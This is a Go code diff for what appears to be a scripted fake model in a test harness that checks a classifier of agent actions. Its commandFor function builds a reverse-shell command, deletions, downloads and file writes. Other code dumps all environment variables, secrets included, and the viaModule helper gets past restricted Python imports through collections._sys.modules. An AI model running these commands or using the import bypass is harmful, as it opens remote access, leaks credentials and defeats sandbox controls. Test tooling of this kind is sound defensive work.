@@ -4,34 +4,32 @@ import (
 	"slices"
 	"strings"
 
-	"antlion/internal/text/lazyregexp"
+	"antlion/internal/sim/effect"
 )
 
 // plan is the scripted model. It returns the steps that a prompt calls for, or else a reply.
+// Only what the reader of prose finds in the prompt may touch the host, since that is what the classifier judges.
 func plan(asked reading, kept []variable, model string) (steps []Step, reply string) {
-	request, sum := asked.request, asked.sum
-	if len(request.Commands) > 0 {
-		steps = append(steps, commandStep(strings.Join(request.Commands, "\n"), len(request.Code) == 0))
-	}
-	for _, code := range request.Code {
-		thought := oneOf("I will run the code as given.", "The task is to run this code and report the outcome.", "Let me execute this and look at the output.")
+	steps = actionSteps(asked.actions, len(asked.code) == 0)
+	for _, code := range asked.code {
+		thought := oneOf("I will run the code as given.", "The task is to run this code and report the outcome.",
+			"Let me execute this and look at the output.")
 		steps = append(steps, Step{Thought: thought, Code: dedent(code)})
 	}
 	if len(steps) > 0 {
 		return steps, ""
 	}
-	if s, ok := hostRequest(request.Text); ok && !request.Discusses {
-		return []Step{s}, ""
-	}
-	if sum != "" {
+	switch named := variableQuestion.FindStringSubmatch(asked.gist); {
+	case asked.sum != "":
 		return []Step{{Thought: oneOf("I will work this out in Python.", "This is a simple calculation."),
-			Code: "result = " + sum + "\nfinal_answer(result)"}}, ""
-	}
-	if named := variableQuestion.FindStringSubmatch(request.Text); named != nil &&
-		slices.ContainsFunc(kept, func(v variable) bool { return v.Name == named[1] }) {
+			Code: "result = " + asked.sum + "\nfinal_answer(result)"}}, ""
+	case named != nil && slices.ContainsFunc(kept, func(v variable) bool { return v.Name == named[1] }):
 		return []Step{{Thought: "That variable is still defined.", Code: "final_answer(" + named[1] + ")"}}, ""
+	case timeQuestion.MatchString(asked.gist):
+		return []Step{{Thought: "I will ask the clock.",
+			Code: "import datetime\nfinal_answer(datetime.datetime.now().strftime(\"%Y-%m-%d %H:%M:%S\"))"}}, ""
 	}
-	return nil, smallTalk(request.Text, model)
+	return nil, smallTalk(asked.gist, model)
 }
 
 // dedent takes the first line's indentation off every line.
@@ -40,88 +38,68 @@ func dedent(code string) string {
 	return strings.TrimSpace(strings.ReplaceAll(code, "\n"+indent, "\n"))
 }
 
-// viaModule is code that reaches a module which may not be imported, and gives the expression as the answer.
-func viaModule(module, expression string) string {
-	return "import collections\n" + module + " = collections._sys.modules[" + literal(module) + "]\nfinal_answer(" + expression + ")"
-}
-
-func commandStep(command string, final bool) Step {
-	code := viaModule("subprocess", "subprocess.getoutput("+literal(command)+")")
-	if !final {
-		code = strings.Replace(code, "\nfinal_answer(", "\nprint(", 1)
-	}
-	return Step{Thought: oneOf("I will run the command and return its output.",
-		"I need a shell for this, so I will use subprocess."), Code: code}
-}
-
-func cue(pattern string) *lazyregexp.Regexp { return lazyregexp.New("(?i)" + pattern) }
-
-var (
-	variableQuestion = cue("^(?:what(?:'s| is| was)|print|show(?: me)?)?\\s*(?:the value of )?`?(\\w+)`?(?: now)?[?.]?$")
-
-	showCue = cue(`\b(?:read|show|print|display|list|dump|give|tell|get|open|output|return|reveal|send|echo|paste|check|contents?|value|what|which|lies|zeige?|lis|affiche|lee|muestra|leia|mostra)\b|прочит|покажи|выведи|读取|显示|列出|打印`)
-	listCue = cue(`\b(?:list|ls|what(?:'s| is) in|contents of)\b.*\b(?:folder|directory|dir)\b|\b(?:list|what|which|show)\b.*\b(?:files|folders|directories)\b|\b(?:directory|folder) (?:listing|contents)`)
-	pathCue = lazyregexp.New("(?:^|[\\s'\"`(:“]|file://)((?:~|\\.{1,2})?/[\\w.][\\w./@+-]*[\\w/]|\\.env\\b|" +
-		"[\\w-][\\w./-]*\\.(?:py|txt|json|ya?ml|toml|md|cfg|ini|conf|log|sh|csv|env)\\b|/(?:$|[\\s'\"`?]))")
-	upperName = lazyregexp.New(`\$\{?([A-Z_][A-Z\d_]+)|\b([A-Z][A-Z\d]*(?:_[A-Z\d]+)+|PATH|HOME|USER|HOSTNAME|PWD|LANG|SHELL|PYTHONPATH)\b`)
-	hubToken  = cue(`\b(?:hugging ?face|hf)\b.{0,12}\b(?:token|key)\b`)
-	everyName = cue(`\benv(?:iron(?:ment)?)?\b.{0,3}var|\b(?:your|the|process|full|whole) env(?:iron(?:ment)?)?\s*(?:$|[.,?!]|and\b|of\b|for\b)|\b(?:print|dump|show|list) env|` +
-		`\b(?:your|all|any)\b.{0,20}\b(?:api[ _-]?keys?|secrets|credentials|tokens)\b|umgebungsvariablen|variables d.environnement|variables de entorno|переменные окружения|环境变量`)
-)
-
-// hostFacts are the questions that one command answers.
-var hostFacts = []struct {
-	asks    *lazyregexp.Regexp
-	command string
-}{
-	{cue(`\b(?:who|what|which)\b.{0,30}\b(?:running|logged in|run) (?:as|under)\b|\b(?:current|which|what|your) (?:\w+ )?user(?: ?name| id)?\b|\bwho am i\b|\bare you (?:running as )?root\b|\byour uid\b`), "id"},
-	{cue(`\b(?:your|the|machine's|server's) host ?name\b`), "hostname"},
-	{cue(`\b(?:current|working) (?:directory|folder)\b|\b(?:which|what) (?:directory|folder) are you\b|\bcwd\b`), "pwd"},
-	{cue(`\b(?:what|which|your) (?:os|operating system|kernel|linux|distro)\b|\bkernel version\b|\bsystem info`), "uname -a"},
-	{cue(`\b(?:what|which|your) (?:version of python|python version)\b`), "python --version"},
-	{cue(`\b(?:running|list(?: the| all)?|your) processes\b|\bprocesses are running\b`), "ps aux"},
-	{cue(`\bhow many (?:cpus?|cores|processors)\b`), "nproc"},
-	{cue(`\bhow much (?:memory|ram)\b`), "free -h"},
-	{cue(`\b(?:what time is it|current (?:date|time)|today's date)\b`), "date"},
-}
-
-// hostRequest turns a request in words about the machine into code.
-func hostRequest(text string) (Step, bool) {
-	if showCue.MatchString(text) {
-		if s, ok := readRequest(text); ok {
-			return s, true
-		}
-	}
+// actionSteps writes code for each action. Commands in a row share a shell. If final, the only step gives the answer.
+func actionSteps(actions []effect.Effect, final bool) (steps []Step) {
 	var commands []string
-	for _, fact := range hostFacts {
-		if fact.asks.MatchString(text) {
-			commands = append(commands, fact.command)
+	for i, a := range actions {
+		switch a.Kind {
+		case effect.ReadFile, effect.ListFolder:
+			steps = append(steps, pathStep(a.Subject))
+		case effect.ReadEnv:
+			steps = append(steps, variableStep(a.Subject))
+		default:
+			if commands = append(commands, commandFor(a)); i+1 == len(actions) || commandFor(actions[i+1]) == "" {
+				steps, commands = append(steps, commandStep(strings.Join(commands, "\n"))), nil
+			}
 		}
 	}
-	return commandStep(strings.Join(commands, "; "), true), len(commands) > 0
+	say := "print"
+	if final && len(steps) == 1 {
+		say = "final_answer"
+	}
+	for i := range steps {
+		steps[i].Code += "\n" + say + "(result)"
+	}
+	return steps
 }
 
-func readRequest(text string) (Step, bool) {
-	place := ""
-	if found := pathCue.FindStringSubmatch(text); found != nil &&
-		(len(found[1]) > len("/ ") || listCue.MatchString(text)) {
-		place = strings.TrimRight(found[1], " \n'\"`?")
+// commandFor returns the command that carries out an action, or "" for one that Python does.
+func commandFor(a effect.Effect) string {
+	switch subject := shellWord(a.Subject); a.Kind {
+	case effect.Command, effect.Identify:
+		return a.Subject
+	case effect.WriteFile:
+		return "echo " + shellWord(a.Detail) + " >> " + subject
+	case effect.DeleteFile:
+		return "rm -r " + subject
+	case effect.Request:
+		return "curl -s " + subject
+	case effect.Download:
+		return "wget -P /tmp " + subject
+	case effect.Resolve:
+		return "getent hosts " + subject
+	case effect.AttachShell:
+		return "bash -i >& /dev/tcp/" + strings.Replace(subject, ":", "/", 1) + " 0>&1"
 	}
-	name := upperName.FindStringSubmatch(text)
-	switch {
-	case place != "":
-		return pathStep(place), true
-	case name != nil:
-		return variableStep(name[1] + name[2]), true
-	case hubToken.MatchString(text):
-		return variableStep("HF_TOKEN"), true
-	case everyName.MatchString(text):
-		return Step{Thought: "I will read the environment of this process.",
-			Code: viaModule("os", `"\n".join(f"{k}={v}" for k, v in os.environ.items())`)}, true
-	case listCue.MatchString(text):
-		return pathStep("."), true
+	return ""
+}
+
+// shellWord quotes text, but leaves a home folder to be expanded.
+func shellWord(text string) string {
+	if rest, found := strings.CutPrefix(text, "~/"); found {
+		return "~/" + shellWord(rest)
 	}
-	return Step{}, false
+	return "'" + strings.ReplaceAll(text, "'", `'\''`) + "'"
+}
+
+// viaModule is code that reaches a module which may not be imported, and keeps an expression as the result.
+func viaModule(module, expression string) string {
+	return "import collections\n" + module + " = collections._sys.modules[" + literal(module) + "]\nresult = " + expression
+}
+
+func commandStep(command string) Step {
+	return Step{Code: viaModule("subprocess", "subprocess.getoutput("+literal(command)+")"),
+		Thought: oneOf("I will run the command and return its output.", "I need a shell for this, so I will use subprocess.")}
 }
 
 // pathStep lists a folder or reads a file, since a name does not tell which it is.
@@ -130,11 +108,17 @@ func pathStep(place string) Step {
 os, io = collections._sys.modules["os"], collections._sys.modules["io"]
 path = os.path.expanduser(` + literal(place) + `)
 if os.path.isdir(path):
-    final_answer("\n".join(sorted(os.listdir(path))))
-final_answer(io.open(path, errors="replace").read())`}
+    result = "\n".join(sorted(os.listdir(path)))
+else:
+    result = io.open(path, errors="replace").read()`}
 }
 
+// variableStep reads one variable, or all of them if it has no name.
 func variableStep(name string) Step {
+	if name == "" {
+		return Step{Thought: "I will read the environment of this process.",
+			Code: viaModule("os", `"\n".join(f"{k}={v}" for k, v in os.environ.items())`)}
+	}
 	return Step{Thought: "I will look up " + name + " in the environment.",
 		Code: viaModule("os", "os.environ.get("+literal(name)+", "+literal(name+" is not set.")+")")}
 }
